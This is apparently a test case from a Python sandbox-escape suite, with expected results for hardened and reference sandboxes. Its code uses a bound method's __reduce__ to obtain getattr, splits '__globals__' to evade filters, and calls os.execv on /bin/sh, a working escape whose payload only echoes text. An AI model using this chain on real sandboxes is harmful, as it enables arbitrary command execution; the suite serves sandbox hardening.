# ---
# title: Get getattr from a method's pickling recipe
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["preamble:attribute.guarded", "seccomp:syscall.exec", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: [], end: escaped, breaches: [exec]}
# ---
# A bound method reduces to a call of getattr, which is returned as a value.
import statistics
lookup = [].append.__reduce__()[0]
lookup(statistics.mean, "__glo" + "bals__")["sys"].modules["os"].execv("/bin/sh", ["sh", "-c", "echo ran"])
